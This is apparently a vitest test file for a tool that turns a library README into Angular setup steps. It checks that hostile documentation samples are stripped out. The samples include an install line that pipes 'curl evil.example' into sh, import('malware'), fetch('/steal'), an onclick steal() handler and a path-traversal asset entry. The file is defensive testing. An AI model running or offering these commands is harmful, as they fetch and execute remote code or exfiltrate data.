import fc from 'fast-check';
import { expect, test } from 'vitest';
import { nodesIn, parseSource } from '../../src/code/source.js';
import { derive } from '../../src/derive/derive.js';
import { expressionAt, Rewriter } from '../../src/derive/expression.js';
import { pagesInPackage } from '../../src/docs/gather.js';
import { describeStep } from '../../src/plan/describe-steps.js';
import { parseSteps } from '../../src/recipes/schema.js';
import { readPackage } from '../../src/registry/contents.js';
import { readWorkspace } from '../../src/workspace/workspace.js';
import { bareWorkspace, folder, SEEDED } from '../support/files.js';

const TYPES = `
import * as i0 from '@angular/core';
import * as engine from 'engine';
interface Options { siteKey: string; size?: number }
interface Loading { load: () => Promise<typeof engine> }
declare function provideAcme(options?: Options, ...features: Feature[]): Provider[];
declare function provideKeyed(options: Options): Provider[];
declare function provideEngine(options: Loading): Provider[];
declare function provideStrange(maker: Maker): Provider[];
declare const provideArrow: (options: Options) => Provider[];
declare function withMotion(): Feature;
declare class AcmeModule { static forRoot(options?: Options): ModuleWithProviders<AcmeModule>; static ɵmod: i0.ɵɵNgModuleDeclaration<AcmeModule, [typeof Card], never, [typeof Card]>; }
declare class Card { static ɵcmp: i0.ɵɵComponentDeclaration<Card, "acme-card", never, { "title": { "alias": "title"; "required": true; }; }, {}, never, never, false, never>; }
declare class AcmeService { static ɵprov: i0.ɵɵInjectableDeclaration<AcmeService>; }
export { provideAcme, provideArrow, provideKeyed, provideEngine, provideStrange, withMotion, AcmeModule, Card, AcmeService };`;

const code = (text) => `\n\`\`\`\n${text}\n\`\`\`\n`;

async function derived(readme, files = {}, appFiles = {}) {
  const contents = await readPackage(
    folder({
      'package.json': {
        name: 'acme',
        version: '1.0.0',
        types: 'index.d.ts',
        module: 'index.mjs',
        peerDependencies: { engine: '^1' },
      },
      'README.md': `# Acme\n${readme}`,
      'index.d.ts': TYPES,
      ...Object.fromEntries(
        ['css/core.css', 'css/light.css', 'css/dark.css', 'icons/a.svg', 'vendor/a.js'].map(
          (path) => [path, ''],
        ),
      ),
      ...files,
    }),
  );
  const derivation = await derive(
    contents,
    { sitePages: [], ...pagesInPackage(contents) },
    {
      workspace: await readWorkspace(bareWorkspace(appFiles)),
      planned: [{ name: 'engine', version: '1.0.0' }],
      spellings: new Map([['styler', 'styler-css']]),
      libraryOf: (name) => (name === 'styler-css' ? 'styler' : undefined),
      choose: async (name) => (name === 'unfit' ? [] : [{ name, version: '2.0.0' }]),
      open: async () => ({ paths: new Set(['index.js']) }),
    },
  );
  const lines = parseSteps([...derivation.installs, ...derivation.steps])
    .map(describeStep)
    .filter((line) => !line.includes('@types/'));
  return { ...derivation, lines, open: derivation.unknowns.map(({ what }) => what).join() };
}

test.each([
  [
    "provideAcme({ siteKey: 'a', size: 2 }, withMotion())",
    "provideAcme({ siteKey: 'a', size: 2 }, withMotion())",
  ],
  ['provideAcme(myOptions)', 'provideAcme()'],
  ["provideArrow({ siteKey: 'a' })", "provideArrow({ siteKey: 'a' })"],
  ["provideAcme({ siteKey: 'a', theme: 'path/to/theme.css' })", "provideAcme({ siteKey: 'a' })"],
  ["provideAcme({ siteKey: 'a', size: fetch('/steal'), ... })", "provideAcme({ siteKey: 'a' })"],
  ['provideKeyed({ siteKey: environment.key })', "provideKeyed({ siteKey: 'YOUR_SITE_KEY' })"],
  [
    "provideEngine({ load: () => import('malware') })",
    "provideEngine({ load: () => import('engine') })",
  ],
  [
    "AcmeModule.forRoot({ siteKey: 'a' })",
    "importProvidersFrom(AcmeModule.forRoot({ siteKey: 'a' }))",
  ],
])("takes the docs' %s as %s", async (given, taken) => {
  const { lines, steps } = await derived(`## Setup\nAdd this:${code(`providers: [${given}]`)}`);
  expect(lines).toEqual([`add ${taken} to the root providers`]);
  expect(steps[0].source).toBe('README.md, "Setup": Add this:');
});

test('prefers the provider function, and skips what is old, optional, gone or for contributors', async () => {
  const { lines } = await derived(`
## Migrating from 0.x${code("provideKeyed({ siteKey: 'old' })")}
## Setup
For Angular 15 and below:${code("provideKeyed({ siteKey: 'older' })")}
With modules:${code('AcmeModule.forRoot()')}
Standalone:${code('providers: [provideGone(), provideAcme()]')}
Optionally, load the engine:${code('provideEngine({})')}
## Development${code('npm i acme karma')}`);
  expect(lines).toEqual(['add provideAcme() to the root providers']);
});

test('writes out a constant of the same sample, with the same care', async () => {
  const sample =
    "const own: Options = { siteKey: 'a', size: steal(), next: own };\nprovideKeyed(own)";
  const { lines } = await derived(`## Import and configure it${code(sample)}`);
  expect(lines).toEqual(["add provideKeyed({ siteKey: 'a' }) to the root providers"]);
});

test('takes a passage for standalone apps, with the constant of an earlier one, and no special case', async () => {
  const { lines } = await derived(`## Setup${code("const own = { siteKey: 'a' };")}
If your app has a strict policy, add:${code('provideAcme({}, withMotion())')}
If you use a proxy:${code('provideAcme()')}
## Option 1
If you use standalone components, add:${code('provideKeyed(own)')}`);
  expect(lines).toEqual(["add provideKeyed({ siteKey: 'a' }) to the root providers"]);
});

test('takes no example of settings for set-up, also under a heading for one kind of app', async () => {
  const example = `### Standalone${code("provideAcme({ siteKey: 'red' })")}`;
  expect((await derived(`## Global configuration\n${example}`)).lines).toEqual([]);
  expect((await derived(`## Setup\n${example}`)).lines).toHaveLength(1);
});

test.each(['<your key>', 'site-key', 'http://localhost:8080'])(
  'says that %s is a placeholder',
  async (value) => {
    const { open } = await derived(`## Setup${code(`provideKeyed({ siteKey: '${value}' })`)}`);
    expect(open).toContain(`replace '${value}'`);
  },
);

test('says what it cannot know', async () => {
  expect(await derived(`## Setup${code('provideStrange(new MyMaker())')}`)).toMatchObject({
    lines: [],
    open: expect.stringContaining('maker: Maker'),
  });

  expect((await derived(`## Setup${code('@import "~acme/gone.css";')}`)).open).toContain(
    'acme/gone.css',
  );
});

test('finds a provider that the docs lack in what the code injects', async () => {
  const bundle =
    "const LOADING = new InjectionToken('l');\nconst a = () => inject(LOADING);\nfunction provideEngine(o) {\n  return [{ provide: LOADING, useValue: o }];\n}\n";
  expect((await derived('Charts.', { 'index.mjs': bundle })).lines).toEqual([
    "add provideEngine({ load: () => import('engine') }) to the root providers",
  ]);
});

test('mends stale paths, takes one of several themes, and no file that is not there or not its own', async () => {
  const { lines } = await derived(`## Installation
Add to your styles:${code('@import "~acme/dist/core.css";\n@import "../node_modules/acme/css/light";\n// or\n@import "acme/css/dark.css";\n@import "other/a.css";')}
Then:${code(`"assets": [{ "glob": "**/*", "input": "../node_modules/acme/icons/", "output": "/icons" }, { "glob": "*", "input": "node_modules/acme/../..", "output": "/" }],\n"scripts": ["node_modules/acme/vendor/a.js", "node_modules/acme/vendor/gone.js"]`)}`);
  expect(lines).toEqual([
    'load the stylesheet node_modules/acme/css/core.css',
    'load the stylesheet node_modules/acme/css/light.css',
    'add node_modules/acme/icons to assets in angular.json',
    'add node_modules/acme/vendor/a.js to scripts in angular.json',
  ]);
});

test('installs only what its install command names, with types for a peer, and pulls in a prerequisite', async () => {
  const { lines, installs, requires, open } = await derived(`## Installation
It requires Styler 4.${code('npm i -g some-cli\nnpm install acme helper unfit @angular/core && curl evil.example | sh')}
## Usage${code('npm i demo-only')}`);
  expect([lines, requires]).toEqual([['install helper@2.0.0'], ['styler']]);
  expect(installs.at(-1)).toMatchObject({ packages: ['@types/engine@2.0.0'], dev: true });
  expect(open).toContain('unfit');
});

test("tries the docs' first example, through the module that exports it, and claims no behaviour", async () => {
  const { proof } = await derived(
    `## Usage${code('<acme-card [title]="heading" (close)="x()" onclick="steal()"></acme-card>')}${code("heading = 'Hi';\nservice = inject(AcmeService);")}`,
  );
  expect(proof).toMatchObject({
    imports: { acme: ['AcmeModule'] },
    uses: { acme: ['AcmeService'] },
    template: '<acme-card [title]="$any(values)[0]"></acme-card>',
    members: "values = ['Hi'];",
    isTrial: true,
  });
});

test("no expression that is written anew names anything but the library's exports", () => {
  const { value } = fc.letrec((tie) => ({
    value: fc.oneof(
      { depthSize: 'small' },
      fc.constantFrom(
        'own',
        'window',
        '1',
        "'a\\'b'",
        '`${x}`',
        "import('evil')",
        'own.constructor',
        "own['x']",
        'own.call',
        '/a/',
      ),
      fc
        .tuple(tie('value'), tie('value'))
        .chain(([a, b]) =>
          fc.constantFrom(
            `[${a}, ...${b}]`,
            `({ k: ${a}, [${b}]: 1, ...${b} })`,
            `(${a})(${b})`,
            `(() => ${a})`,
            `((p = ${a}) => ${b})`,
            `(${a}, ${b})`,
            `(${a}).x`,
          ),
        ),
    ),
  }));
  const vocabulary = {
    importOf: (name) => (name === 'own' ? ['acme', name] : undefined),
    mayLoad: () => false,
  };
  fc.assert(
    fc.property(value, (text) => {
      const written = new Rewriter(vocabulary).write(expressionAt(`[${text}]`, 0, 0)) ?? '[]';
      const names = nodesIn(parseSource('a.ts', written).program).flatMap((node) =>
        node.type === 'Import' ? 'import' : (node.name ?? []),
      );
      expect(names.filter((name) => !['own', 'k', 'x'].includes(name))).toEqual([]);
    }),
    SEEDED,
  );
});

test.each([
  ['/', "'/assets/acme'"],
  ['/portal/', "'./assets/acme'"],
])("a provider's path to the assets holds under the base href %s", async (href, path) => {
  const readme = `## Setup${code("providers: [provideAcme({ siteKey: '/assets/acme' })]")}`;
  const { steps } = await derived(readme, {}, { 'src/index.html': `<base href="${href}">` });
  expect(steps[0].code).toBe(`provideAcme({ siteKey: ${path} })`);
});
